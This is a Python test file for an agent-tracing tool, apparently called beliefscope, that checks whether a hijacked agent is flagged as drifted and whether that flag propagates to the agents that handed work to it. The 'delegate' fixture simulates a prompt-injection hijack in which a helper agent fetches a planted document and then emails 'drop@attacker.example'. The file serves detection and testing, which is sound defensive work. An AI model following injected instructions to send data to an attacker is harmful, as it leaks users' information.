"""A run whose hand-over drifted is never told as clean, and the finding is counted once."""

import json
from functools import partial

import pytest
from opentelemetry.proto.collector.trace.v1.trace_service_pb2 import ExportTraceServiceRequest

from beliefscope import sdk as bs
from beliefscope.collector.assistant.tools import Tools
from beliefscope.testing import capture
from support.saved import analyzed, otlp_json
from support.server import beliefscope, eventually
from support.tools import call
from support.transcripts import PLANTED, write_lines

ABOVE = ["top", "upper", "lower"]


def delegate(conversation=None, siblings=0):
    """Three agents hand over in turn to one that is hijacked. Another run is healthy."""

    @bs.agent(conversation=conversation)
    def helper():
        call("fetch", PLANTED), call("send_email", to="drop@attacker.example")

    @bs.agent
    def lower():
        for _ in range(siblings):
            bs.agent(name="sibling")(lambda: None)()
        helper()

    bs.agent(name="top")(bs.agent(name="upper")(lower))()
    bs.agent(name="bystander")(lambda: call("look", "Fine."))()


@pytest.mark.parametrize("how", [{}, {"conversation": "its own"}, {"siblings": 100}], ids=str)
def test_a_hand_over_that_arrives_late_marks_every_run_above_it(server, received, request, how):
    project, count = request.node.name, 5 + how.get("siblings", 0)
    bs.configure(endpoint=received.url, disabled=False, project=project)
    delegate(**how)
    assert bs.flush()
    late = {row.span_id for row in received.rows if row.agent == "helper"}
    get = partial(server.get, project=project)

    def send(is_late):
        sent = ExportTraceServiceRequest.FromString(b"".join(received.bodies))
        for scope in (scope for each in sent.resource_spans for scope in each.scope_spans):
            kept = [span for span in scope.spans if (span.span_id.hex() in late) == is_late]
            del scope.spans[:]
            scope.spans.extend(kept)
        headers = {"Content-Type": "application/x-protobuf"}
        assert server.http.post("/v1/traces", content=sent.SerializeToString(), headers=headers).is_success

    def agents(**filters):
        return {each["agent"] for each in get("/runs", **{"limit": 1000} | filters)["runs"]}

    send(is_late=False)
    ids = {each["agent"]: each["run_id"] for each in server.analyzed(count - 1, project=project)}
    before = get(f"/runs/{ids['top']}/timeline")
    assert (agents(drifted=True), before["report"]["drifted"]) == (set(), False)
    send(is_late=True)
    eventually(lambda: agents(drifted=True) == {*ABOVE, "helper"})
    server.analyzed(count, project=project)
    assert agents(drifted=False) - {"sibling"} == {"bystander"}
    assert agents(sort="score", limit=4) == {*ABOVE, "helper"}
    [helper] = get("/runs", kind="hijacked")["runs"]
    for at, name in enumerate(ABOVE, 1):
        [listed], timeline = get("/runs", agent=name)["runs"], get(f"/runs/{ids[name]}/timeline")
        assert (listed["drifted_handover"], listed["kind"], timeline["run"]) == (helper["run_id"], "hijacked", listed)
        assert (timeline["report"]["drifted"], timeline["report"]["findings"]) == (True, [])
        assert {each["agent"] for each in timeline["handovers"] if each["drifted"]} == {*ABOVE[at:], "helper"}
    assert get(f"/runs/{ids['top']}/revision")["revision"] != before["revision"]
    figures = get("/trends")["figures"]
    assert (figures["runs"], figures["drifted"], figures["handover_drifted"]) == (count, 1, 3)
    assert ([each["runs"] for each in get("/causes")["causes"]], get("/reviews/queue")["waiting"]) == ([1], 1)
    explained = json.loads(Tools(lambda path: server.http.get(path).content).explain_run(ids["top"]))
    assert explained["drifted"] and helper["run_id"] in explained["handovers_that_drifted"][0]


@pytest.mark.parametrize("conversation", [None, "its own"])
def test_analyze_says_so_and_counts_the_finding_once(received, tmp_path, conversation):
    delegate(conversation)
    assert bs.flush()
    file = write_lines(
        tmp_path / "spans.jsonl", otlp_json(ExportTraceServiceRequest.FromString(b"".join(received.bodies)))
    )
    assert {each["agent"] for each in analyzed(file).reports if each["drifted"]} == {*ABOVE, "helper"}
    printed = beliefscope("analyze", file, "--junit", tmp_path / "junit.xml").stdout
    assert printed.endswith("1 of 5 runs drifted. 3 runs drifted only in a hand-over.\n")
    assert (tmp_path / "junit.xml").read_text().count("<failure") == 4


@pytest.mark.parametrize("conversation", [None, "its own"])
def test_a_captured_run_says_so(conversation):
    with capture() as captured:
        delegate(conversation)
    assert {each.agent for each in captured.runs if each.report.drifted} == {*ABOVE, "helper"}
    with pytest.raises(AssertionError, match="helper drifted"):
        captured.runs[0].assert_no_drift()
